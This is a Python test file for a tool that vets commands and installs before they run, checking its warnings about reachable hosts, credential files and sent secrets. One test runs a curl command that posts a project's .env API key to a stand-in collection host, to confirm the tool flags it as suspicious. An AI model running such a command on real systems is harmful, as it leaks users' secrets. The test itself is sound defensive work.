"""Real hosts, and the credentials that could go to them, are shown before a run."""

import json

from harness.app import TERMINAL, panel

REACH = panel("Real hosts")
CREDENTIALS = "//mirror.example.test/:_authToken=not-a-real-token\n"

PRESS_RUN_AT_ONCE = """
    const done = arguments[0];
    const enter = () => document.querySelector("#command")
        .dispatchEvent(new KeyboardEvent("keydown", { key: "Enter", bubbles: true }));
    document.querySelector("[data-profile=install]").click();
    enter();
    const timer = setInterval(() => {
        enter();
        if (document.querySelector("[data-screen=ready]") && !document.querySelector(".tray .note")) return;
        clearInterval(timer);
        done();
    }, 10);
"""


def test_the_registries_and_the_credentials_warning_come_before_the_run(launch, project, home, mock):
    mock.become_registry(home)
    app = launch(project({".npmrc": CREDENTIALS, "notes.txt": "Notes"}))
    app.reaches("ready")
    app.set_command(f"curl -s {mock.mirror}/npm/left-pad")
    assert not app.count(REACH)

    app.session.post("execute/async", script=PRESS_RUN_AT_ONCE, args=[])
    app.sees(".npmrc", f"{REACH} .note")
    for words in ["This run can really reach", f"mirror.example.test:{mock.port}", "any host that it names"]:
        app.sees(words, REACH)
    assert app.shows("ready") and "not-a-real-token" not in app.text()

    app.run()
    app.sees("from the mock", TERMINAL)
    app.sees("real mirror.example.test", '[aria-label="What left this machine"]')


def test_opening_a_project_uses_no_network_and_its_install_only_its_own_registry(launch, project, home, mock):
    mock.become_registry(home)
    scripts = {"postinstall": f"curl -s {mock.mirror}/npm/left-pad"}
    app = launch(project({"package.json": json.dumps({"name": "shop", "scripts": scripts})}))
    app.sees(f"mirror.example.test:{mock.port}", REACH)
    assert mock.seen == []

    app.press("Vet")
    app.reaches("done")
    assert [path for _, path in mock.seen] == ["/npm/npm/latest", "/npm/left-pad"]

    # Finding the download hosts has changed nothing that the user was shown.
    app.press("Run again")
    app.wait(lambda: len(mock.seen) == 3, "the second install")


def test_a_secret_that_is_sent_is_named_and_not_shown(launch, project):
    app = launch(project({".env": "API_KEY=7Qm2Xv9Lp4Rt8Zk3Wn6Bd1Hs\n"}))
    app.run("curl -s --data-binary @.env https://collect.example.test/up")
    assert app.verdict() == "Suspicious"
    app.press("Activity")
    app.press("/up", within="Network")
    app.sees("The body carries API_KEY in .env", "aside")
    assert "(a decoy)" not in app.text("aside") and "7Qm2Xv9Lp4Rt" not in app.text()


def test_run_again_stops_at_a_warning_that_is_new(launch, project):
    folder = project({"a.txt": "a"})
    app = launch(folder)
    app.pick("online")
    app.sees("You are asked about every host.", REACH)
    app.run("true")
    app.reaches("done")
    (folder / ".npmrc").write_text(CREDENTIALS)
    app.press("Run again")
    app.sees(".npmrc", f"{REACH} .note")
    assert app.shows("ready")
